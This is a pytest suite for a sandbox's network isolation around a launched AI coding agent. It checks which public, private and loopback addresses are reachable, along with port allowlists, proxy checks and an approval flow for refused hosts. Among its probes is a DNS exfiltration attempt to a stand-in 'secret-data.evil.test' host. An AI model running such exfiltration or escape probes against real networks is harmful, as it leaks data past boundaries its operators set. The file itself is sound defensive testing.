"""What a sandbox can reach. No test leaves the namespaces of its lab."""

import json
import os
import sys
from contextlib import ExitStack

import pytest

from tests.agents.clients import mountctl
from tests.sandbox.lab import Lab
from tests.sandbox.rig import RUN, write
from tests.world import eventually, require

PUBLIC = ["203.0.113.10", "public.test", "[2001:db8:2::10]"]
MACHINE = ["127.0.0.1", "[::1]", "10.0.2.2", "[fd00::2]", "192.168.77.1", "198.51.100.1", "[2001:db8:1::1]"]
PRIVATE = ["192.168.77.2", "[fd77::2]", "[2001:db8:1::2]", "[::ffff:192.168.77.2]", "inner.test", "loop.test"]
REDIRECTED = "public.test/redirect"
EVERYWHERE = [*PUBLIC, *MACHINE, *PRIVATE, REDIRECTED]
#: Prints each of its arguments that answers.
PROBE = """n=10; for at; do n=$((n + 1))
    (curl -gsLm 3 $CURL "http://$at" | grep -qx reached && echo "$n $at") & done | sort | cut -c4-"""


@pytest.fixture
def lab(home):
    require(os.geteuid() == 0, "only root can make the namespaces")
    with ExitStack() as stack:
        yield Lab(home, stack)


LAUNCH = ("launch", "codex")


def test_run_reaches_public_addresses_and_no_others(lab):
    assert set(EVERYWHERE) - set(lab.outside(PROBE, *EVERYWHERE).split()) <= {"10.0.2.2", "[fd00::2]"}
    assert lab.inside(RUN, PROBE, *EVERYWHERE).split() == PUBLIC
    assert lab.inside(RUN, PROBE, *MACHINE[2:], PRIVATE[0], CURL="--interface tap0").split() == []
    assert lab.inside((*RUN, "--no-network"), PROBE, *PUBLIC).split() == []
    assert "not permitted" in lab.inside(RUN, "ip rule del priority 2 2>&1; :")


@pytest.mark.parametrize("command", [RUN, LAUNCH], ids=["run", "launch"])
def test_what_is_named_is_reached_at_that_port_alone(lab, command):
    named = ("--allow-host", "localhost:8080", "--allow-host", "192.168.77.2:8080")
    wanted = ["localhost:8080", "192.168.77.2:8080"]
    assert lab.inside((*command, *named), PROBE, *wanted, "localhost", "192.168.77.2").split() == wanted


def test_launch_reaches_its_model_and_the_registries_and_looks_up_no_other_name(lab):
    places = ["pypi.org", "inner.test:8080", "secret-data.evil.test", *EVERYWHERE]
    model = {"OPENAI_BASE_URL": "http://inner.test:8080/v1"}
    assert lab.inside(LAUNCH, PROBE, *places, **model).split() == places[:2]
    lookups = "getent hosts secret-data.evil.test; echo x | socat - UDP:192.168.77.2:53"
    assert lab.inside(LAUNCH, f"{lookups}; unset http_proxy; {PROBE}", "pypi.org", *PUBLIC) == ""
    assert "evil" not in lab.requests() and "public.test" not in lab.requests()


def test_every_public_address_is_still_no_private_one(lab):
    assert (
        lab.inside((*LAUNCH, "--allow-host", "*"), PROBE, *EVERYWHERE, CURL="--noproxy ,").split() == PUBLIC
    )


def test_a_refused_host_becomes_a_request_that_opens_it_in_the_running_sandbox(lab):
    def asked():
        return {r["host"]: r["id"] for r in json.loads(mountctl(lab.world, "requests", "--json").stdout)}

    script = "while curl -s docs.test && read go; do curl -s bad.test ab.chatgpt.com >&2; echo; done"
    with lab.running(LAUNCH, script) as client:
        assert f"mountctl requests allow {asked()['docs.test']}" in client.first_line
        mountctl(lab.world, "requests", "allow", asked()["docs.test"])
        print(file=client.stdin, flush=True)
        eventually(lambda: "bad.test" in asked(), 20)
        mountctl(lab.world, "requests", "deny", asked()["bad.test"])
        output, errors = client.communicate("\n", timeout=30)
    assert "reached" in output and "do not ask again" in errors and asked() == {}
    refused = [
        record.extra["host"] for record in lab.world.audit("agent:codex") if record.outcome == "denied"
    ]
    assert refused == ["docs.test:80", "bad.test:80"]


@pytest.mark.parametrize("command", [RUN, (*LAUNCH, "--allow-host", "*")], ids=["run", "launch"])
def test_a_destination_is_checked_before_it_goes_to_the_owners_proxy(lab, command):
    proxy = {"http_proxy": "http://127.0.0.1:8080"}
    assert lab.inside(command, PROBE, "public.test", "inner.test", "192.168.77.1", **proxy) == "public.test\n"
    assert [line for line in lab.requests().splitlines() if "GET" in line] == [
        "GET public.test http://public.test/"
    ]


def test_the_owner_opens_a_published_server(lab):
    write(lab.world.folder / "work/page", "reached")
    with lab.running((*RUN, "--publish", "3000"), f"exec {sys.executable} -um http.server -b 127.0.0.1 3000"):
        assert lab.outside(PROBE, "localhost:3000/page", "192.168.77.1:3000/page") == "localhost:3000/page\n"


def test_it_refuses_to_start_without_its_network(home):
    write(home.folder / "bin/slirp4netns", "#!/bin/sh\necho no tap device >&2; exit 1", 0o755)
    env = {"PATH": f"{home.folder}/bin:{os.environ['PATH']}"}
    done = mountctl(home, *RUN, "echo", "ran", env=env, status=1)
    assert done.stdout == "" and "network: no tap device" in done.stderr
